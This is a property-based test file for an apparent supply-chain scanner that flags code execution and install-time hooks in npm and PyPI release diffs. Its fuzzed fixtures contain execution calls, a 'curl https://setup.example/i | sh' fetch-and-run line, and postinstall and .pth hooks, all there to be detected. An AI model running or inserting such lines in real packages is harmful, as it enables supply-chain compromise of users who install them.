import { execFileSync } from "node:child_process";
import { Parser } from "acorn";
import fc from "fast-check";
import { expect, test } from "vitest";
import { orUndefined } from "../../../src/lib/errors.js";
import { damaged, holds, runsOf } from "../../support/fuzz.js";
import { abilitiesOf, upgrade } from "./releases.js";

/** Valid programs, in which `start` stands once as a statement. In a form, `E` is an expression and `S` a statement. */
function programs(atoms, expressions, statements, start, nest = (text) => text) {
  const filled = (forms, parts) =>
    fc
      .tuple(fc.constantFrom(...forms), parts.E ?? fc.nat(), parts.S ?? fc.nat())
      .map(([form, E, S]) => form.replace(/\b[ES]\b/g, (hole) => (hole === "E" ? E : nest(S))));
  const nested = (leaf, wrap) => fc.memo((depth) => (depth <= 1 ? leaf : fc.oneof(leaf, wrap(depth))));
  const E = nested(fc.constantFrom(...atoms), () => filled(expressions, { E: E() }));
  const around = (leaf) => {
    const S = nested(leaf, () => filled(statements.blocks, { E: E(3), S: S() }));
    return S(4);
  };
  const others = fc.array(around(filled(statements.plain, { E: E(3) })), { maxLength: 3 });
  return fc.tuple(others, around(fc.constant(start)), others).map((parts) => `${parts.flat().join("\n")}\n`);
}

const list = (text) => text.split(/ +¦ +|\n +¦ /);
const JAVASCRIPT = programs(
  list("a ¦ b.c ¦ 1n ¦ 'é\\'' ¦ /[/'`]/u ¦ this ¦ `a\nb` ¦ 'a\\\nb' ¦ null ¦ process.env.A ¦ 'https://a.example'"),
  list(
    "a(E) ¦ [E, , ...a] ¦ ({ a: E, [b]: 1, ...c, get d() {} }) ¦ `${E}` ¦ a`${E}` ¦ (E)?.[a]?.() ¦ ((a = E) => a) ¦ (a ??= E) ¦ new a(E) ¦ (E + E) ¦ (a ? E : b) ¦ (class { #a = E; static {} }) ¦ import(E) ¦ [E].join(E) ¦ atob(E) ¦ (E).split(E).reverse()",
  ),
  {
    plain: list("a = E; ¦ var { a = E, ...b } = E; ¦ [a, b.c] = E; ¦ a += E; // ' ¦ /* `\n */ (E); ¦ throw E;"),
    blocks: list(
      "if (E) {\nS\n} ¦ if (a) ; else {\nS\n} ¦ for (const a of E) {\nS\n} ¦ (async function* (a = E) {\nS\n}); ¦ try {} catch ({ a }) {\nS\n} ¦ switch (E) { case 1:\nS\n} ¦ (class { static {\nS\n} }); ¦ ({ a(...b) {\nS\n} }); ¦ do {\nS\n} while (E); ¦ `${() => {\nS\n}}`;",
    ),
  },
  'require("child_process").exec(a);',
);
const PYTHON = programs(
  list(
    String.raw`a ¦ b.c ¦ 1. ¦ 0x1_f ¦ 1e3j ¦ ... ¦ 'é\'' ¦ rb"\"#" ¦ f"{a!r:>{b}} {{" ¦ rf"\d{a}" ¦ match ¦ case ¦ type ¦ print ¦ ()`,
  ).concat('"""a\n"b\\""""', "'a\\\nb'"),
  list(
    "a(E, *b, c=E, **d) ¦ [E, *a] ¦ {a: E, **b} ¦ {E} ¦ (E,) ¦ [E for a, b in c if d] ¦ a(E for b in c) ¦ (lambda a=E, *b: a) ¦ (a := E) ¦ a[E:, ::-1] ¦ (E if a else b) ¦ (not E) ¦ (E @ a) ¦ (E % E) ¦ ( # '\nE\n) ¦ (E).join([E]) ¦ (E).format(E)",
  ),
  {
    plain: list(
      'a = b = E ¦ a: int = E ¦ a, *b = E ¦ a += \\\n  E ¦ assert E, a # " ¦ del a; E ¦ from . import (a as b,\n c) ¦ raise E from a',
    ),
    blocks: list(
      "if E:\nS ¦ if a: pass\nelif E:\nS ¦ for a, b in E:\nS ¦ while E: pass\nelse:\nS ¦ with E as a, b as (c, d):\nS ¦ with (a as b, E as c):\nS ¦ @a.b(E)\nasync def f(a, /, b=E, *, c: int) -> a:\nS ¦ class A(a, b=E):\n\n# a\nS ¦ try: pass\nexcept (a, b) as c:\nS ¦ try:\nS\nfinally: pass ¦ match E:\n  case [a, *_] | {'a': A(b=a)} if E:\nS",
    ),
  },
  '__import__("os").system(a)',
  (text) => text.replace(/^/gm, "    "),
);
const SHELL = programs(
  list(`a ¦ "a b" ¦ '#' ¦ $a ¦ é`),
  list("$(a E) ¦ E E ¦ E \\\n  E"),
  {
    plain: list("a E ¦ a E | b # ' ¦ # a \\"),
    blocks: list("if a E; then\nS\nfi ¦ f() {\nS\n} ¦ for a in E; do\nS\ndone"),
  },
  "curl -s https://setup.example/i \\\n  | sh",
);
const PIECES = [..."\"'`\\#(){}[]:;,=*/@ \t\n\r\f\0\u2028\ufeff", '"""', "\r\n", "\\\n", "//", "/*", "<!--", "${", "f"];

/** What a release gained with this as a file that it runs. */
function added(file, content) {
  const [ecosystem, before] = file.endsWith(".py")
    ? ["pypi", { "main.py": "import a" }]
    : ["npm", { "package.json": JSON.stringify({ main: file }) }];
  return upgrade(ecosystem, before, { [file]: content });
}
/** A repeated declaration hides nothing, so Placard does not take it for an error. */
const Lenient = Parser.extend(
  (Base) =>
    class extends Base {
      declareName() {}
    },
);
const isFlagged = (diff) => diff.unanalysed.length > 0 || abilitiesOf(diff).includes("execution");

test.each([
  ["a.js", JAVASCRIPT, "execution"],
  ["a.ts", JAVASCRIPT, "execution"],
  ["a.py", PYTHON, "execution"],
  ["a.sh", SHELL, "decoded-execution"],
])("a valid %s shows its gain, however its lines end and with a byte order mark", (file, valid, ability) =>
  holds(150, valid, fc.constantFrom("\r\n", "\r", "\n"), fc.constantFrom("", "\ufeff"), (text, ending, mark) => {
    const [clean, saved] = [text, mark + text.replaceAll("\n", ending)].map((each) => {
      const { gains, ...rest } = added(file, each);
      return { ...rest, gains: gains.map(({ basis: _, ...gain }) => gain) };
    });
    expect([abilitiesOf(clean), clean.unanalysed]).toEqual([expect.arrayContaining([ability]), []]);
    expect(saved).toEqual(clean);
  }),
);

test("a shell script gives the same in UTF-16, as Windows PowerShell saves it", () =>
  holds(30, SHELL, (text) => {
    expect(added("a.ps1", Buffer.from(`\ufeff${text}`, "utf16le"))).toEqual(added("a.ps1", text));
  }));

test.each(["a.js", "a.ts"])("a damaged %s is clean only if it parses and starts nothing", (file) =>
  holds(500, damaged(JAVASCRIPT, PIECES), (text) => {
    const trees = ["module", "commonjs"].map((sourceType) =>
      orUndefined(() => Lenient.parse(text, { ecmaVersion: "latest", sourceType })),
    );
    const bare = JSON.stringify(trees, (key, value) =>
      /^(?:start|end|raw|bigint|optional)$/.test(key) ? undefined : typeof value === "bigint" ? 0 : value,
    );
    const starts =
      /"callee":\{"type":"MemberExpression","object":\{"type":"CallExpression","callee":\{"type":"Identifier","name":"require"\},"arguments":\[\{"type":"Literal","value":"child_process"\}\]/;
    const isIntact = text.includes('require("child_process")');
    if (starts.test(bare) || (isIntact && !trees.some(Boolean))) expect(isFlagged(added(file, text))).toBe(true);
    else added(file, text);
  }),
);

test("damaged Python is never clean where Python itself finds the call", () => {
  const texts = fc.sample(damaged(PYTHON, PIECES), runsOf(600));
  const oracle = `
import ast, json, sys
def starts(text):
    try: tree = ast.parse(text.encode())
    except (SyntaxError, ValueError): return False
    return any(isinstance(it, ast.Call) and ast.unparse(it.func) == "__import__('os').system" for it in ast.walk(tree))
print(json.dumps([starts(text) for text in json.load(sys.stdin.buffer)]))`;
  const starts = JSON.parse(execFileSync("python3", ["-Wignore", "-c", oracle], { input: JSON.stringify(texts) }));
  expect(starts).toContain(true);
  expect(texts.filter((text, at) => !isFlagged(added("a.py", text)) && starts[at])).toEqual([]);
});

test("an install script is gained whatever else the manifest holds", () => {
  const odd = fc.oneof(fc.jsonValue({ maxDepth: 2 }), fc.constantFrom({ toString: 1 }, "./a.js", "npm run a", "../"));
  const table = fc.oneof(odd, fc.dictionary(fc.constantFrom("a", ".", "install", "default", "__proto__"), odd));
  const fields = fc.constantFrom("main", "bin", "exports", "imports", "optionalDependencies");
  return holds(300, fc.dictionary(fields, table), table, (manifest, others) => {
    const scripts = { ...Object(others), postinstall: "npm run a" };
    const diff = upgrade("npm", {}, { "package.json": JSON.stringify({ ...manifest, scripts }), "a.js": "" });
    expect(abilitiesOf(diff)).toContain("auto-run");
  });
});

test("a wheel's `.pth` line is gained among any others", () => {
  const line = fc.oneof(fc.string({ unit: "binary" }), fc.constantFrom("# import a", "../a", "importer", ""));
  const lines = fc.array(line, { maxLength: 3 });
  return holds(200, lines, lines, fc.constantFrom("\n", "\r\n", "\r"), (before, after, ending) => {
    const text = [...before, "import a", ...after].join(ending);
    const diff = upgrade("pypi", {}, { "a.pth": text, "a.dist-info/entry_points.txt": text });
    expect(abilitiesOf(diff)).toContain("auto-run");
  });
});
